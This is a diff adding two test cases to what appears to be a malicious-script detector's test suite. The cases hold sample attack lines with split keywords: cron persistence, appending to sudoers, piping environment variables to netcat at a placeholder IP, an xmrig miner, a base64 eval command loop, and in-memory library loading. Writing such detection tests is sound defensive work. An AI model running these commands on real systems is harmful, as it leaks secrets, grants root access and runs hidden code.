@@ -131,6 +131,32 @@ assert_caught() {
     assert_rules debugger_check
 }
 
+@test "a short script that is run counts for the steps that it did not get to" {
+    script_sample steps 'echo "@reboot job" | cron¦tab -
+        echo line | sudo t¦ee -a /etc/sudoers
+        e¦nv | nc 203.0.113.7 4444
+        xm¦rig -o pool.test
+        code = b64decode(text); ev¦al(code); peer.send(os.po¦pen(order).read()); peer.recv(80)
+        os.memfd_¦create("x"); ctypes.CDLL(f"/proc/self/fd/3")'
+    write_samples
+    assert_rules
+    judge sh "$SAMPLES/steps"
+    assert_rules schedules_job abuses_root sends_variables miner_run runs_unseen_code \
+        command_loop library_from_memory
+    seq -f '# %g' 2000 >>"$SAMPLES/steps"
+    judge sh "$SAMPLES/steps"
+    assert_rules
+}
+
+@test "a short script that only comes close matches nothing" {
+    script_sample close '# echo "@daily job" | cron¦tab -
+        crontab -l | grep job; env | sort; sudo tee /etc/hello.conf
+        ex¦ec(open("version.py").read()); urlopen(url); ast.literal_eval(text)
+        peer.send(subprocess.run("date", shell=True)); peer.recv(80)'
+    judge sh "$SAMPLES/close"
+    assert_rules
+}
+
 @test "a greeting to a mining pool is recognised when it is sent" {
     sample stratum '{"id": 1, "method": "mining.subscribe", "params": []}'
     sample login '{"method": "login", "params": {"agent": "XMRig/0", "algo": ["rx/0"]}}'
